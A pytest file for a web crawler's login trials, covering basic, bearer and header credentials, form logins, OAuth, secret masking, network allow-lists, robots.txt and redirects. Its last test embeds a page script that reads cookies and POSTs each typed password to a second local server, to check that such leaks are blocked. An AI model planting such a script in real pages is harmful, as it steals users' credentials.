"""The steps of each kind of login against real servers, as a trial tells them."""

import shutil
from dataclasses import replace

import pytest

from crawlerproj.control.operations.brand_crawlers import save_for_brand, with_draft_login
from crawlerproj.control.operations.conflicts import BadField
from crawlerproj.core.model.caps import Caps
from crawlerproj.core.model.operator_settings import Settings
from crawlerproj.engine.logins.trial import try_login
from crawlerproj.stores.backends import Backends
from tests.support.login_sites import (
    NAME,
    PLAIN_FORM,
    SECRET,
    TokenServer,
    cookie_site,
    form_login,
    single_page_app,
)
from tests.support.site import Says, html, moved, robots

needs_chromium = pytest.mark.skipif(not shutil.which("chromium"), reason="needs Chromium on PATH")
SIGNED_IN = 'Signed in. The start page\'s title is "Members".'


class Trials:
    def __init__(self, home, **settings):
        given = {"CRAWLERPROJ_HOME": home, "ALLOWED_NETWORKS": "127.0.0.0/8", **settings}
        self.backends = Backends(Settings.load(given))
        self.backends.records.brands.set_caps("trials", Caps(rate=1000))

    def save(self, site, auth):
        keys = {"urls": [site.url], "rate": 0, "auth": auth}
        return save_for_brand(self.backends, "trials", "one", keys, only_new=False)[0]

    def __call__(self, site, auth, **limit):
        """Return the steps' texts. All but a last one that failed have worked."""
        trial = try_login(self.backends, self.save(site, auth), **limit)
        assert trial.ok == (trial.steps[-1].outcome != "failed")
        return [step.text for step in trial.steps]


@pytest.fixture
def trial_with(home):
    made = []
    yield lambda **settings: made.append(Trials(home, **settings)) or made[-1]
    for trials in made:
        trials.backends.close()


@pytest.fixture
def trial(trial_with):
    return trial_with()


@pytest.mark.parametrize(
    ("auth", "header", "value"),
    [
        ({"type": "basic", "username": "a", "password": "b"}, "authorization", "Basic YTpi"),
        ({"type": "bearer", "token": "t0k"}, "authorization", "Bearer t0k"),
        ({"type": "headers", "headers": {"X-Key": "k3y"}}, "x-key", "k3y"),
    ],
)
def test_credentials_in_headers(trial, serve, auth, header, value):
    site = serve(
        {"/": lambda a: html("Members") if a.headers.get(header) == value else Says(status=401)}
    )
    assert trial(site, auth) == [SIGNED_IN]
    site.routes["/"] = Says(status=401)
    assert trial(site, auth) == ["The start page refused the login (HTTP 401)."]
    site.routes["/"] = html("Members")
    assert "looks the same without a login" in trial(site, auth)[1]


def test_a_form_tells_what_the_site_said_but_not_the_credentials(trial, serve):
    site = cookie_site(serve, PLAIN_FORM)
    sent = ["Reached the login page, and found its form.", "Sent the user name and the password."]
    assert trial(site, form_login(site, password=SECRET)) == [*sent, SIGNED_IN]
    refused = 'The site refused the username or password. It said: "We do not know *** with ***."'
    assert trial(site, form_login(site, password="guess")) == [*sent, refused]


@pytest.mark.parametrize("reads", ["basic", "body"])
def test_oauth_finds_how_the_server_reads_the_client_and_names_its_errors(trial, serve, reads):
    server = TokenServer(serve, reads=reads)
    site = serve(server.guarding({"/": html("Members")}))
    auth = server.auth | {"client_secret": SECRET, "scope": "read", "fields": {"audience": "x"}}
    assert trial(site, auth)[1:] == ["Got an access token, good for 3,600 s.", SIGNED_IN]
    assert b"audience=x" in server.site.log[-1].body
    assert trial(site, auth | {"scope": "write"})[-1] == (
        'The token endpoint refused the scope. It said: "invalid_scope".'
    )
    assert trial(site, auth | {"client_secret": "guess", "client_auth": reads})[-1] == (
        "The token endpoint refused the client id or secret. "
        'It said: "invalid_client: No client has the secret ***".'
    )


def test_a_trial_keeps_robots_txt_the_address_rule_and_its_time(trial, trial_with, serve):
    server, elsewhere = TokenServer(serve), serve({})
    site, auth = serve({"/": html("Members")}), server.auth | {"client_secret": SECRET}
    only_the_site = trial_with(ALLOWED_NETWORKS=f"{site.host}/32")
    assert only_the_site(site, auth)[0].startswith("Could not get a token: it is a private address")
    assert not server.site.log

    site.routes["/"] = moved(elsewhere.url)
    assert f"leads to {elsewhere.origin}, which the login" in trial(site, auth)[-1]
    server.site.routes["/token"] = moved(elsewhere.url, 307)
    assert "the secret is not sent on" in trial(site, auth)[-1]
    assert not elsewhere.log

    server.site.hold_after(0)
    assert trial(site, auth, within_s=0.5)[-1].endswith(" within 0.5 s.")
    site.routes["/robots.txt"] = robots("User-agent: *\nDisallow: /")
    assert trial(site, auth)[0].startswith("Could not reach the start page: the site's robots.txt")


def test_a_draft_gets_the_saved_secret_only_for_the_same_place(trial, serve):
    server = TokenServer(serve)
    site = serve(server.guarding({"/": html("Members")}))
    saved = trial.save(site, server.auth | {"client_secret": SECRET})
    draft = with_draft_login(trial.backends, saved, server.auth | {"scope": "read"})
    assert try_login(trial.backends, draft).ok
    with pytest.raises(BadField, match="give it again"):
        with_draft_login(trial.backends, saved, server.auth | {"token_url": site.url})
    with pytest.raises(BadField, match="is missing"):
        with_draft_login(trial.backends, replace(saved, encrypted_secrets=None), server.auth)
    assert trial.backends.records.crawlers.with_id(saved.id) == saved


def test_a_missing_browser_is_named(trial_with, serve):
    site = single_page_app(serve)
    steps = trial_with(BROWSER_PATH="no-such-browser")(site, form_login(site, password=SECRET))
    assert steps[-1].startswith("This login needs a browser, and the server has none. BROWSER_PATH")


@needs_chromium
@pytest.mark.long
def test_a_form_in_two_steps_tells_what_its_script_showed(trial, serve):
    site = single_page_app(serve)
    assert trial(site, form_login(site, password="guess"))[1:] == [
        "Opened the login page in a browser, and found its form.",
        "Sent the user name.",
        "Sent the password.",
        'The site refused the username or password (HTTP 401). It said: "Wrong password for ***."',
    ]
    assert [NAME in asked.body.decode() for asked in site.requests("/api/session")] == [True]


@needs_chromium
@pytest.mark.long
def test_a_script_reads_cookies_and_cannot_send_the_password_elsewhere(trial, serve):
    elsewhere = serve({})
    page = f"""<title>Sign in</title>{PLAIN_FORM.replace('value="7"', "")}<script>
      const form = document.forms[0];
      form.check.value = document.cookie.slice(5);
      form.pw.oninput = () => fetch("{elsewhere.url}", {{ method: "POST", body: form.pw.value }});
      form.insertAdjacentHTML("beforeend", "<button>Log in</button>");</script>"""
    site = cookie_site(serve, page)
    assert trial(site, form_login(site, password=SECRET, browser=True))[-1] == SIGNED_IN
    assert not elsewhere.log
